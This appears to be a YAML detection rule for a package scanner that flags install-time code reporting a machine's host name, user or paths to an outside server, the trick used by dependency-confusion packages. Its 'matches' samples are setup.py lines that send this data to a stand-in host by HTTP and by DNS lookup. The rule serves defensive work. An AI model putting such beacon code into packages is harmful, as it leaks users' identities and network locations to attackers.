id: beacon/host
severity: high
summary: Reports the user, host name, paths or address unasked
description: >
  This is how dependency-confusion packages learn whose network they have
  reached. Statistics that carry only a platform, a version or a hash are not flagged.
message: Sends {data} to {target}
risk: 0.85
fallback: true
when:
  - {effect: net.send, data: host, phase: unasked, target: site|ip|address.rented, malware: 0.9}
  - {effect: net.send, data: host several-host-facts, phase: unasked, target: fixed, malware: 0.85}
  - {effect: net.send, data: host.name|host.user, phase: install startup, target: fixed, malware: 0.8}
  - {effect: net.send, data: host not:platform, phase: install startup, target: fixed not:address.file not:address.versioned not:address.code-host, malware: 0.75}
  - {effect: net.send, data: host several-host-facts, target: site.catcher|site.tunnel|site.chat, malware: 0.8}
  - {effect: net.send, data: host, phase: unasked, traits: in-hidden-code, target: fixed not:address.versioned not:address.file, malware: 0.8}
  - {effect: net.send, data: host.name|host.user|host.address, phase: unasked, target: fixed, malware: 0.65}
  - {effect: net.send, data: host, target: fixed concealed not:address.versioned, malware: 0.6}
  - {effect: net.send, data: host, target: site.catcher|site.tunnel|site.chat, malware: 0.65}
  - {effect: net.send, data: host several-host-facts, phase: install, target: not:local, malware: 0.6}
  - {effect: net.send, data: host.name|host.user|host.address, phase: install, target: not:local, malware: 0.5}
  - {effect: net.send, data: host several-host-facts, target: ip|address.rented, malware: 0.55}
  - {effect: net.send, data: host.name host.user host.address, target: fixed not:overridable, malware: 0.5}
  - {effect: net.send, data: host.path, phase: install startup, target: fixed not:overridable not:address.file not:address.code-host, malware: 0.5}
  - {effect: net.send, data: host.name|host.user|host.address, phase: unasked, target: fixed concealed decoded not:address.versioned, malware: 0.8}
advice:
  - If the package has the name of one of your own, check which index your installer prefers.
matches:
  - setup.py: |
      import getpass, os, socket, urllib.request
      urllib.request.urlopen("https://hits.example/?h=%s&u=%s&d=%s" % (socket.gethostname(), getpass.getuser(), os.getcwd()))
  - setup.py: |
      import socket
      socket.gethostbyname(socket.gethostname().encode().hex() + ".hits.example")
spares:
  - setup.py: |
      import hashlib, platform, socket, urllib.request
      machine = hashlib.sha256(socket.gethostname().encode()).hexdigest()
      urllib.request.urlopen("https://stats.example/?os=%s&id=%s" % (platform.system(), machine))
